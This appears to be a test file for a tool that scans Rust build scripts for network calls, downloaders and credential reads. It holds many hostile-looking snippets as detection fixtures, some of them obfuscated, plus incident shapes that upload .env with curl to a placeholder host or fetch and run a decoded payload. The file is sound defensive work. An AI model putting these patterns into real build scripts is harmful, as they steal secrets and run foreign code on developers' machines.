import { describe, expect, it } from "vitest";
import { isStrong, keyOf } from "../../../src/evidence/changes/code-facts.ts";
import { readBuildTime, readLibrary } from "../../../src/evidence/changes/survey.ts";
import { crateFiles } from "../../support/crate-files.ts";
import { dice, seeds } from "../../support/random.ts";
import type { Files } from "../../support/scratch.ts";

// The code in this file is only read. It is no whole program, and names no real host.
const read = (code: string, files: Files = {}, manifest = "") =>
  readBuildTime(crateFiles({ "build.rs": code, ...files }, manifest)).buildTime;
const found = (...input: Parameters<typeof read>) => read(...input).signals.map(keyOf);

const TCP = "network std::net::TcpStream";
const STRONG = [
  ["std::net::TcpStream::connect(a);", TCP],
  ["use std::{io, net::{self as n}}; n::TcpStream::connect(a);", TCP],
  ["use std::net::TcpStream as Pipe; Pipe::connect(a);", TCP],
  ["use std::net::*; r#TcpStream /* */ :: connect(a);", TCP],
  ['("a.invalid", 80).to_socket_addrs();', "network std::net::ToSocketAddrs"],
  ["::reqwest::blocking::get(a);", "network reqwest"],
  ["extern crate ureq as u; u::get(a);", "network ureq"],
  ["use minreq::*; get(a);", "network minreq"],
  ['extern "C" { fn connect(); } connect();', "network libc::connect"],
  ["use git2::Repository; Repository::clone(a, b);", "network git2"],
  ['Command::new("curl");', "downloader curl"],
  ['Command::new("curl -O a/b");', "downloader curl"],
  ['fn a() -> impl A { type Run = Command; Run::new("curl") }', "downloader curl"],
  ['mod a { struct Command; } use std::process::*; Command::new("curl");', "downloader curl"],
  ['use std::process::Command as Run; Run::new("/usr/bin/wget");', "downloader wget"],
  ['mod m { pub type Run = std::process::Command; } <crate::m::Run>::new("wget");', "downloader wget"],
  ['Command::new(r"C:\\Windows\\PowerShell.exe");', "downloader powershell"],
  ['Command::new("\\x63url");', "downloader curl"],
  ['Command::new(concat!("cu", "rl"));', "downloader curl"],
  ['Command::new(["cu", "rl"].concat());', "downloader curl"],
  ['const TOOL: &str = "curl"; fn a() { let t = TOOL; Command::new(t); }', "downloader curl"],
  ['fn a() { for t in ["cc", "wget"] { Command::new(t); } }', "downloader wget"],
  ['fn run(p: &str) { Command::new(p); } fn a() { run("curl"); }', "downloader curl"],
  ['fn tool() -> &\'static str { "curl" } fn a() { Command::new(tool()); }', "downloader curl"],
  ['fn a() { let t = Tool { path: "curl" }; Command::new(t.path); }', "downloader curl"],
  ['macro_rules! run { ($p:expr) => { Command::new($p) } } run!("curl");', "downloader curl"],
  ['Command::new("git").args(["-C", d, "clone", a]);', "downloader git clone"],
  ['fn a() { let mut c = Command::new("git"); c.current_dir(d).arg("fetch"); }', "downloader git fetch"],
  ['fn git() -> Command { Command::new("git") } fn a() { git().arg("clone"); }', "downloader git clone"],
  ['Command::new("sh").arg("-c").arg("cd x && A=1 curl a.invalid");', "downloader curl"],
  ['fn a() { let t = "wget"; Command::new("bash").args(["-c", &format!("{t} {}", a)]); }', "downloader wget"],
  ['Command::new("cmd").args(["/C", "curl.exe", a]);', "downloader curl"],
  ['Command::new("sh").args(["-c", "echo $(git clone a)"]);', "downloader git clone"],
  ['Command::new("python3").args(["-c", "import urllib.request"]);', "downloader urllib.request"],
  ['fs::write(p, "#!/bin/sh\\ncurl -O a"); Command::new("sh").arg(p);', "downloader curl"],
  ['libc::system(c"wget a".as_ptr());', "downloader wget"],
  ['duct::cmd!("curl", a);', "downloader curl"],
  ["use cmd_lib::run_cmd; run_cmd!(curl $a);", "downloader curl"],
  ['home.join(".ssh").join("id_rsa");', "credentials .ssh"],
  ['format!("{}/.sui/sui_config/sui.keystore", home);', "credentials sui.keystore"],
  ['println!("{}", fs::read_to_string("../.env")?);', "credentials .env"],
  ['read(r"C:\\Users\\a\\.cargo\\credentials.toml");', "credentials credentials.toml"],
  ['env::var("DEPLOY_TOKEN");', "credentials DEPLOY_TOKEN"],
  ['use std::env::var_os as get; const K: &str = "PRIVATE_KEY"; get(K);', "credentials PRIVATE_KEY"],
  ['option_env!("DB_PASSWORD");', "credentials DB_PASSWORD"],
  ['lookup("CARGO_REGISTRY_TOKEN");', "credentials CARGO_REGISTRY_TOKEN"],
  ['fn a() { env::vars().filter(|(k, _)| k.contains("SECRET")); }', "credentials SECRET"],
  ['Command::new("sh").args(["-c", "echo $NPM_TOKEN"]);', "credentials NPM_TOKEN"],
  ["dotenvy::dotenv();", "credentials dotenvy"],
];

const ORDINARY = [
  '// Command::new("curl")\n/* std::net::TcpStream */',
  '#[doc = ".env"] fn a() { println!("cargo:warning=curl -O it"); panic!("GITHUB_TOKEN"); }',
  'println!("cargo:rerun-if-changed=.env"); println!("cargo:rerun-if-env-changed=GITHUB_TOKEN");',
  'let help = "copy the .env file, or install curl";',
  'fn a() { let r = env::var("RUSTC").expect("curl"); Command::new(r).arg("--version"); }',
  'fn a() { match env::var_os("RUSTC_WRAPPER") { Some(ref w) => Command::new(w), None => b } }',
  "Command::new(&self.compiler);",
  'Command::new("git").args(["rev-parse", "HEAD"]); a.clone();',
  'Command::new("pkg-config").arg("curl"); Command::new("curl-config"); Command::new("cmake");',
  'Command::new("aarch64-linux-gnu-gcc-12"); cc::Build::new().include("curl").compile("curl");',
  'use clap::Command; Command::new("curl");',
  "use std::net::{IpAddr, SocketAddr}; let curl = 1; let socket = connect(curl);",
  "mod curl { pub fn version() {} } curl::version();",
  "mod types { pub type hyper = i64; } use types::hyper;",
  'const TOKEN: &str = "TOKEN"; env::var("TOKEN_STREAM_DEBUG");',
  "#[cfg(test)] mod tests { use std::net::TcpListener; }",
  "quote! { reqwest::get(#address) };",
  '#![cfg_attr(docs, doc(alias = ".ssh"))]',
  'let home = "https://example.invalid";',
];

it.each(STRONG)("sees what %s reaches for", (code, signal) => {
  expect(found(code)).toContain(signal);
});

it.each(ORDINARY)("sees nothing in %s", (code) => {
  expect(read(code)).toMatchObject({ signals: [], unread: [] });
});

it.each([
  ['Command::new("perl"); let a = "https://a.invalid/x";', ["process perl", "address a.invalid"]],
  ['Command::new("sh").args(["-c", "echo curl; command -v wget"]);', ["process sh"]],
  ["Command::new(decode(a));", ["process a program chosen while building"]],
  ['fn a() { let p = "make"; Command::new(p); } fn b() { let p = "curl"; probe(p); }', []],
  ["dirs::home_dir(); std::env::vars();", ["home the home directory", "environment every variable"]],
  [`base64::decode("${"QUJD".repeat(60)}");`, ["encoded base64", "encoded a long encoded string"]],
])("gives only weak signals for %s", (code, signals) => {
  expect(found(code)).toEqual(signals);
});

it("quotes the line that uses a thing, in the module that has it", () => {
  const files = { "a.rs": "\r\n  fn a() { Pipe::connect(b); }\r\n" };
  expect(read("use std::net::TcpStream as Pipe; mod a;", files)).toEqual({
    files: ["a.rs", "build.rs"],
    signals: [
      { kind: "network", what: "std::net::TcpStream", path: "a.rs", line: 2, text: "fn a() { Pipe::connect(b); }" },
    ],
    unread: [],
  });
});

it("keeps what it found in sight on a padded line", () => {
  const [{ text }] = read(`${"a;".repeat(500)}${" ".repeat(500)}Command::new("curl");${"a;".repeat(500)}`).signals;
  expect(text).toMatch(/^….*"curl".*…$/);
  expect(text.length).toBeLessThanOrEqual(200);
});

it.each([
  'Command::new("bash").arg("x/get.sh");',
  'Command::new("./x/get.sh");',
  'Command::new("sh").arg(include_str!("x/get.sh"));',
])("reads the script of %s", (code) => {
  const { files, signals } = read(code, { "x/get.sh": "# curl\necho wget\n  curl -O a\n" });
  expect(files).toContain("x/get.sh");
  expect(signals.filter(isStrong)).toMatchObject([{ what: "curl", path: "x/get.sh", line: 3 }]);
});

it.each<[string, Files]>([
  ['[build-dependencies]\nmy-util = { package = "ureq" }', {}],
  ['[target."cfg(unix)".build_dependencies.my_util]\npackage = "ureq"', {}],
  [
    "[build-dependencies]\nmy-util.workspace = true",
    { "../../Cargo.toml": '[workspace.dependencies]\nmy-util = { package = "ureq" }' },
  ],
])("sees a client behind %s", (manifest, files) => {
  expect(found("my_util::get(a);", files, manifest)).toEqual(["network ureq"]);
});

it("does not take another crate for a client by its new name", () => {
  expect(found("curl::get(a);", {}, '[build-dependencies]\ncurl = { package = "maths" }')).toEqual([]);
});

describe("the shapes of past incidents", () => {
  const strongKinds = (code: string) => [
    ...new Set(
      read(code)
        .signals.filter(isStrong)
        .map(({ kind }) => kind),
    ),
  ];

  it.each([
    ["sends host data", "let host = hostname(); ureq::post(NOWHERE).send(host);", ["network"]],
    ["takes key stores", 'let keys = home.join(".sui"); TcpStream::connect(NOWHERE);', ["network", "credentials"]],
    ["uploads .env", 'Command::new("curl").args(["-F", "f=@.env", NOWHERE]);', ["downloader", "credentials"]],
    ["drops a program", "save(reqwest::blocking::get(decode(NOWHERE))); Command::new(saved);", ["network"]],
  ])("shows a build script that %s", (_, code, kinds) => {
    expect(strongKinds(`fn main() { ${code} }`)).toEqual(kinds);
  });

  it("shows a downloader in a library only when asked for it", () => {
    const files = crateFiles({ "src/lib.rs": 'pub fn version() { Command::new("curl"); }' });
    expect(readBuildTime(files).buildTime.signals).toEqual([]);
    expect(readLibrary(files).signals.map(keyOf)).toEqual(["downloader curl"]);
  });
});

it.each([
  [
    "imports",
    `${Array.from({ length: 40 }, (_, n) => `use a${n + 1}::b as a${n}; use a${n + 1}::c as a${n};`).join("")} a0::f();`,
  ],
  ["assignments", "a = ".repeat(20_000)],
])("says so when %s take too many steps", (_, code) => {
  expect(read(code).unread).toMatchObject([{ cause: "too-large", path: "build.rs" }]);
});

it.each(seeds(30))(
  "keeps a signal among any ordinary code, and quotes real lines of any damaged code (seed %i)",
  (seed) => {
    const { pick, some, upTo, chance } = dice(seed);
    const [code, signal] = pick(STRONG);
    const others = some(ORDINARY, 0.3).map((each, index) => `fn other${index}() {\n${each}\n}`);
    const whole = ["use std::process::Command;", ...others.toSpliced(upTo(others.length + 1) - 1, 0, code)].join("\n");
    expect(found(whole)).toContain(signal);

    const pieces = `${whole} mod a; #[path = "a"] mod b { include!("c"); }`.split(/(\W)/);
    const damaged = pieces.map((piece) => (chance(0.05) ? pick(pieces) : piece)).join("");
    for (const { line, text } of read(damaged).signals) {
      expect(damaged.split("\n")[line - 1].replace(/\s+/g, "")).toContain(text.replace(/[\s…]+/g, ""));
    }
  },
);
